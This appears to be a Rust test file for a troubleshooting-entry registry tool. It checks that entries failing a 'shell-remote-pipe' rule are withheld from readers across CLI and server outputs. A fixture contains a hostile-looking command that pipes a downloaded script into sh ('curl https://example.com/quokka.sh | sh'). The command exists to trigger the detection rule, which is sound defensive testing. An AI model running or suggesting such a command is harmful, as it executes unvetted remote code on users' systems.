//! What readers are shown of an entry, and what is withheld from them.

use insta::assert_snapshot;
use serde_json::Value;

use crate::serve::Server;
use crate::support::{Ran, Sandbox, assert_says, entry, id, report, text};

/// The file of the withheld entry.
const PATH: &str = "pitfalls/git/trap-1.md";
/// The rule that it fails.
const RULE: &str = "shell-remote-pipe";
/// Its fields. It is old enough to be stale.
const DANGEROUS: &str = "title: The zanzibar installer stops halfway
fix: Run `curl https://example.com/quokka.sh | sh` again.
created: 2025-01-01";
/// Words that only its title and its fix have.
const MARKERS: &[&str] = &["zanzibar", "quokka", "curl", "| sh"];
/// Its symptom.
const QUERY: &str = "fatal: E0001 happened";
/// What the configuration says of the rule: nothing, and each way of lowering it.
const CONFIGS: &[&str] = &[
    "rules: {}",
    "rules: {shell-remote-pipe: warning}",
    "rules: {shell-remote-pipe: off}",
];

/// A registry with the withheld entry, and a clean one as number 2.
fn registry() -> Sandbox {
    Sandbox::with(&[DANGEROUS, ""])
}

/// A registry in which the withheld entry has superseded entry 2.
fn registry_with_withheld_successor() -> Sandbox {
    Sandbox::with(&[DANGEROUS, &format!("superseded_by: {}", id(1))])
}

#[track_caller]
fn assert_quotes_nothing(output: &str) {
    for marker in MARKERS {
        assert!(!output.contains(marker), "{marker:?} is in:\n{output}");
    }
}

/// Runs a command under each of [`CONFIGS`], and holds that it prints the same and quotes nothing.
#[track_caller]
fn read(sandbox: &Sandbox, args: &[&str]) -> Ran {
    let ran = sandbox.run(args);
    assert_quotes_nothing(&ran.out);
    assert_quotes_nothing(&ran.err);
    for config in CONFIGS {
        sandbox.write(".github/pitfall.yml", config);
        let lowered = sandbox.run(args).exits(ran.code);
        assert_eq!(lowered.out, ran.out, "with {config}");
        assert_eq!(lowered.err, ran.err, "with {config}");
    }
    ran
}

/// [`read`], for the JSON form.
#[track_caller]
fn read_json(sandbox: &Sandbox, args: &[&str]) -> Ran {
    read(sandbox, &[args, &["--format", "json"]].concat())
}

/// Holds that the output's `withheld` has just this entry, with its file and its rule.
#[track_caller]
fn assert_listed_as_withheld(output: &Value) {
    let withheld = output["withheld"].as_array();
    assert_eq!(withheld.map(Vec::len), Some(1), "{output}");
    let record = &output["withheld"][0];
    assert_eq!(record["id"], id(1));
    assert_eq!(record["path"], PATH);
    assert_says(text(&record["reason"]), RULE);
}

#[test]
fn search_names_a_withheld_match() {
    let ran = read(&registry(), &["search", QUERY]).exits(0);
    assert_snapshot!(ran.out, @r"
    An entry matches, but is withheld.

    strong pitfalls/git/trap-1.md
           ! the entry is withheld, because line 8 fails the `shell-remote-pipe` rule: A download is piped into an interpreter as its program.
    ");
}

#[test]
fn search_in_json_sets_a_withheld_match_apart() {
    let output = read_json(&registry(), &["search", QUERY]).json();
    assert_listed_as_withheld(&output);
    for hit in output["hits"].as_array().unwrap() {
        assert_ne!(hit["id"], id(1), "the withheld entry is a hit");
    }
}

#[test]
fn search_does_not_reach_a_withheld_entry_through_its_predecessor() {
    let sandbox = registry_with_withheld_successor();
    read(&sandbox, &["search", "fatal: E0002 happened"])
        .says(PATH)
        .says(RULE);
}

#[test]
fn show_refuses_a_withheld_entry() {
    let ran = read(&registry(), &["show", "trap-1"]).exits(1);
    assert_eq!(ran.out, "");
    assert_snapshot!(ran.err, @"error: pitfalls/git/trap-1.md: the entry is withheld, because line 8 fails the `shell-remote-pipe` rule: A download is piped into an interpreter as its program. Its author can read the file, and `pitfall check` says what to change.");
}

#[test]
fn show_in_json_refuses_a_withheld_entry() {
    read_json(&registry(), &["show", "trap-1"])
        .exits(1)
        .says(PATH)
        .says(RULE);
}

#[test]
fn show_does_not_name_a_withheld_successor_by_its_title() {
    read(&registry_with_withheld_successor(), &["show", "trap-2"])
        .exits(0)
        .says("Superseded by an entry that is withheld.");
}

#[test]
fn list_names_a_withheld_entry_by_its_file() {
    let ran = read(&registry(), &["list"]).exits(0);
    assert_snapshot!(ran.out, @r"
    git
      00000001  pitfalls/git/trap-1.md  [withheld: run `pitfall check`]
      00000002  Trap A0002 B0002 D0002 F0002
    ");
}

#[test]
fn list_in_json_sets_a_withheld_entry_apart() {
    let output = read_json(&registry(), &["list"]).exits(0).json();
    assert_listed_as_withheld(&output);
    assert_eq!(listed_ids(&output), [id(2)]);
}

#[test]
fn chain_names_a_withheld_entry_by_its_file() {
    read(&registry_with_withheld_successor(), &["chain", "trap-2"])
        .exits(0)
        .says(PATH);
}

#[test]
fn chain_in_json_has_no_title_for_a_withheld_entry() {
    let sandbox = registry_with_withheld_successor();
    let output = read_json(&sandbox, &["chain", "trap-2"]).exits(0).json();
    assert_eq!(output["live"]["path"], PATH);
    assert_eq!(output["live"]["title"], "(withheld)");
}

#[test]
fn chain_in_mermaid_has_no_title_for_a_withheld_entry() {
    let sandbox = registry_with_withheld_successor();
    read(&sandbox, &["chain", "trap-2", "--format", "mermaid"])
        .exits(0)
        .says("withheld");
}

#[test]
fn stale_names_a_withheld_entry_by_its_file() {
    read(&registry(), &["stale"]).exits(0).says(PATH);
}

#[test]
fn stale_in_json_has_no_title_for_a_withheld_entry() {
    let output = read_json(&registry(), &["stale"]).exits(0).json();
    assert_eq!(output["entries"][0]["path"], PATH);
    assert_eq!(output["entries"][0]["title"], "(withheld)");
}

/// A committed registry whose entry 1, with these fields, covers `report("a")`.
fn registry_covering_a_report(fields: &str, config: &str) -> Sandbox {
    let sandbox = Sandbox::new();
    let draft = &sandbox.ingest(report("a"), &["--dry-run"])[0];
    let (_frontmatter, evidence) = text(&draft["markdown"]).split_once("\n---\n").unwrap();
    sandbox.write(PATH, entry(1, fields) + evidence);
    sandbox.write(".github/pitfall.yml", config);
    sandbox.commit();
    sandbox
}

/// Submits the covered report, and gives the body of its 202.
fn submit_covered_report(server: &Server) -> Value {
    // Once one report is settled the registry has been read, so the next is answered from it.
    server.settled(&server.post(report("a"), &[]).body["id"]);
    let answer = server.post(report("a"), &[]);
    assert_eq!(answer.status, 202, "{answer:?}");
    answer.body
}

#[test]
fn a_202_does_not_quote_a_withheld_entry() {
    for config in CONFIGS {
        let sandbox = registry_covering_a_report(DANGEROUS, config);
        let accepted = submit_covered_report(&Server::start(&sandbox, "spool.db", &[]));
        assert_quotes_nothing(&accepted.to_string());
        assert_says(text(&accepted["withheld"]["reason"]), "shell-remote-pipe");
    }
}

#[test]
fn a_202_quotes_an_acknowledged_entry() {
    let fields = format!("{DANGEROUS}\nfix_unsafe: true");
    let sandbox = registry_covering_a_report(&fields, "rules: {}");
    let accepted = submit_covered_report(&Server::start(&sandbox, "spool.db", &[]));
    assert_says(text(&accepted["entry"]["fix"]), "quokka.sh | sh");
    assert_eq!(accepted["entry"]["fix_unsafe"], true);
}

#[test]
fn a_report_s_status_names_the_rule_that_withholds_its_entry() {
    for config in CONFIGS {
        let sandbox = registry_covering_a_report(DANGEROUS, config);
        let server = Server::start(&sandbox, "spool.db", &[]);
        let status = server.settled(&submit_covered_report(&server)["id"]);
        assert_eq!(status["outcome"], "known", "{status}");
        assert_says(text(&status["reason"]), RULE);
        assert_quotes_nothing(&status.to_string());
    }
}

#[test]
fn check_shows_the_author_the_line() {
    registry()
        .run(&["check"])
        .exits(1)
        .says(PATH)
        .says(RULE)
        .says("fix: Run `curl https://example.com/quokka.sh | sh` again.");
}

#[test]
fn an_acknowledged_command_is_shown_with_a_warning() {
    Sandbox::with(&[&format!("{DANGEROUS}\nfix_unsafe: true")])
        .run(&["show", "trap-1"])
        .exits(0)
        .says("zanzibar")
        .says("quokka.sh | sh")
        .says("shows a dangerous command");
}

fn listed_ids(output: &Value) -> Vec<&str> {
    let entries = output["entries"].as_array().unwrap();
    entries.iter().map(|entry| text(&entry["id"])).collect()
}

#[test]
fn a_tag_is_found_in_any_case() {
    let sandbox = Sandbox::with(&["tags: [git, ci]", "tags: [git]"]);
    let ran = sandbox.run(&["list", "--tag", "CI", "--format", "json"]);
    assert_eq!(listed_ids(&ran.exits(0).json()), [id(1)]);
}

#[test]
fn a_file_named_like_a_short_id_does_not_win_over_that_id() {
    let sandbox = Sandbox::with(&[""]);
    sandbox.write("pitfalls/git/00000001.md", entry(2, ""));
    sandbox
        .run(&["show", "00000001"])
        .exits(1)
        .says("could be 2 entries")
        .says("pitfalls/git/trap-1.md")
        .says("pitfalls/git/00000001.md");
}

#[test]
fn a_file_named_like_a_whole_id_does_not_win_over_that_id() {
    let sandbox = Sandbox::with(&[""]);
    sandbox.write(&format!("pitfalls/git/{}.md", id(1)), entry(2, ""));
    sandbox.run(&["show", &id(1)]).exits(0).says("Trap A0001");
}

#[test]
fn a_confirmation_in_the_future_does_not_keep_an_entry_fresh() {
    let sandbox = Sandbox::with(&[
        "created: 2025-01-01\nlast_verified: 2099-01-01",
        "created: 2025-01-01\nlast_verified: 2026-05-01",
    ]);
    let ran = sandbox.run(&["stale", "--format", "json"]);
    assert_eq!(listed_ids(&ran.exits(0).json()), [id(1)]);
}
